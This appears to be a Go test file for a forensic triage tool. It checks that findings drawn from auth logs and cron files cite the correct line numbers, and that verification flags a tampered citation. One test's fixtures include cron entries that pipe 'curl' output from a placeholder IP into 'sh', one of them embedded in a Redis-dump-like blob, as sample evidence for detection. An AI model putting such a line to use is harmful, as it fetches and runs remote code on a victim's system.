package triage

import (
	"bytes"
	"compress/gzip"
	"fmt"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"
)

func TestCitationsOfTextHaveTheirLines(t *testing.T) {
	// The filler is longer than what is read around one citation.
	filler := strings.Repeat("2024-03-10T12:00:00Z h app: nothing happened\r\n\n", 3000)
	log := filler + "2024-03-10T13:00:00Z h sshd[1]: Accepted password for ana from 192.0.2.1 port 1 ssh2\n" +
		"2024-03-10T13:00:01Z h sshd[2]: Accepted password for bo from 192.0.2.2 port 1 ssh2\n" +
		filler + "2024-03-10T14:00:00Z h sshd[3]: Accepted password for cy from 192.0.2.3 port 1 ssh2"
	var packed bytes.Buffer
	packer := gzip.NewWriter(&packed)
	_, err := packer.Write([]byte(log))
	require.NoError(t, err)
	require.NoError(t, packer.Close())
	for name, content := range map[string]string{"auth.log": log, "auth.log.gz": packed.String()} {
		lines := map[string]int64{}
		for _, f := range analyze(t, loose(t, map[string]string{name: content})).Findings {
			for _, c := range f.Citations {
				lines[strings.Fields(c.Quote)[6]] = c.Line
			}
		}
		assert.Equal(t, map[string]int64{"ana": 6001, "bo": 6002, "cy": 12003}, lines, name)
	}
}

func TestCitationsOfBinaryFilesAndMetadataHaveNoLines(t *testing.T) {
	result := analyze(t, loose(t, map[string]string{
		"etc/passwd":                "root:x:0:0::/root:/bin/sh\n",
		"var/spool/cron/root":       "REDIS0009\xfa\x00\x00\n\n* * * * * curl http://203.0.113.7/x | sh\n\n\xff\x00",
		"etc/cron.d/in-plain-words": "\n* * * * * root curl http://203.0.113.7/x | sh\n",
	}))
	lines := map[string]int64{}
	for _, f := range result.Findings {
		for _, c := range f.Citations {
			key := strings.TrimSpace(c.Path + " " + c.RenderedBy)
			lines[key] = max(lines[key], c.Line)
		}
	}
	assert.Subset(t, lines, map[string]int64{"/var/spool/cron/root": 0, "/etc/cron.d/in-plain-words": 2, "/etc/cron.d/in-plain-words filestat": 0})
}

func TestVerifyChecksLines(t *testing.T) {
	c := loose(t, map[string]string{"auth.log": guessed})
	cited := analyze(t, c).Findings[0].Citations[0]
	name := filepath.Join(c.Workspace, findingsFile)
	text, err := os.ReadFile(name)
	require.NoError(t, err)
	changed := strings.Replace(string(text), fmt.Sprintf(`"line": %d,`, cited.Line), `"line": 9999,`, 1)
	require.NoError(t, os.WriteFile(name, []byte(changed), 0o600))
	checked, err := Verify(t.Context(), c.Workspace, nil)
	require.NoError(t, err)
	assert.Contains(t, checked.Problems, fmt.Sprintf("F-001 cites line 9999 of evidence/auth.log, but byte %d is not on that line", cited.Offset))
}
